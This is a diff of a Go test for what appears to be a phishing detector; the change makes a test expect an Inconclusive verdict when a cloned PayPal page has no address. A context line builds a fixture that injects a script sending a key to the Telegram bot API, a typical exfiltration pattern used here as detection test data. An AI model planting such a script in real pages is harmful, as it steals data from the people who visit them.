@@ -134,7 +134,7 @@ func TestOwnershipIsThatOfTheFinalDomain(t *testing.T) {
 
 func TestWithoutAnAddressOwnershipIsUnknown(t *testing.T) {
 	got := decide(t, judge(), "", facts.Observed{Page: visit("", clone)})
-	if got.Verdict == facts.Phishing || got.ShownBrand != "paypal" || got.Scores.Domain != nil {
+	if got.Verdict != facts.Inconclusive || got.ShownBrand != "paypal" || got.Scores.Domain != nil {
 		t.Errorf("got %+v", got)
 	}
 	leaking := clone + `<script>fetch("https://api.telegram.org/bot" + key)</script>`
